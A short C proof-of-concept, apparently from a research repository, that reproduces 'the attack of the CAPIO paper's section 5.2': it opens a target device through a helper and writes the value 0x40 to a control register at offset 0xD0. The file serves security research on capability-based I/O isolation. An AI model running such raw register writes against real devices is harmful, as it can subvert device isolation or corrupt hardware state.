// SPDX-License-Identifier: BSD-2-Clause
/* The attack of the CAPIO paper's section 5.2. */
#include <attacks/purecap/target.h>

int main(int argc, char **argv)
{
	volatile uint32_t *ctrl = open_target(argc, argv).pointer;

	capio_ready();
	ctrl[0xD0 / 4] = 0x40;
	return 0;
}
